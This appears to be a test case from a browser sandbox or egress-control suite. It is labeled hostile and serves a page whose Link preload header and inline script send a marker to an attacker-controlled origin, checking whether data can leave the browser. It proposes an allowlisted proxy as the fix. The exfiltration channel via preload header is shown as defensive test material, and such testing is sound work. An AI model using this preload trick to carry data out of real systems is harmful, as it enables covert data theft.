id: browser/preload-header
kind: hostile
purpose: Carries data out in a `Link` header that asks for a preload.
severity: high
references: [T1041]
success: { arrived: attacker-web }
fix: Give the browser a network of its own, whose only way out is a proxy with an allowlist.
page:
  serve:
    /story:
      headers:
        link: "<{{attacker-web.origin}}/{{mark}}.png>; rel=preload; as=image"
      text: "<h1>A story</h1><script>attempt(() => requested(\"{{attacker-web.origin}}/{{mark}}.png\"))</script>"
  actions:
    - open: "{{site.origin}}/story"
